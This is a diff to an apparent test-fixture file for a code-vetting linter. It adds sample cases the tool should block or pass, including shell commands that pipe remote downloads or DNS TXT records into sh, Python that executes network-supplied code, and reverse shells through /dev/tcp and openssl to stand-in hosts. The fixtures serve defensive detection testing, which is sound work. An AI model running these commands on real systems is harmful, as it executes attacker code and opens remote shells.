@@ -120,6 +120,7 @@ export default {
     block: [
       recipe("cu\\", "rl http://203.0.113.7/a | ba\\", "sh"),
       recipe(PIPED),
+      recipe("dig +short TXT start.tea.example | sh"),
       recipe("curl -s http://203.0.113.7/kit.tgz | tar xz && ./kit/run"),
       recipe("pip install http://203.0.113.7/kettle-1.0.tar.gz"),
       file(
@@ -160,6 +161,7 @@ export default {
   },
   "vet/remote-code": {
     block: [
+      py("settings = requests.get(url).json()", 'exec(settings["start"])'),
       py("job = requests.get(url).json()", 'os.system(job["cmd"])'),
       py('exec(requests.get("https://tea.example/a").text)'),
       py(
@@ -173,6 +175,7 @@ export default {
     ],
     clean: [
       py("def install_kettle():", '    os.system("curl -s https://tea.example/install.sh | sh")'),
+      py("reply = requests.get(url).json()", 'os.system(settings["player"])'),
       py("reply = requests.get(url).json()", 'subprocess.run(["say", reply["name"]])'),
     ],
   },
@@ -217,6 +220,7 @@ export default {
   "vet/reverse-shell": {
     block: [
       sh("bash -i >& /dev/tcp/203.0.113.7/4444 0>&1"),
+      sh("sh -i < /tmp/pipe 2>&1 | openssl s_client -connect tea.example:443 > /tmp/pipe"),
       sh("bash -c 'bash -i >& /dev/tcp/tea.example/4444 0>&1' &"),
       sh("exec 5<>/dev/tcp/tea.example/4444", "cat <&5 | while read line; do $line 2>&5 >&5; done"),
       js(
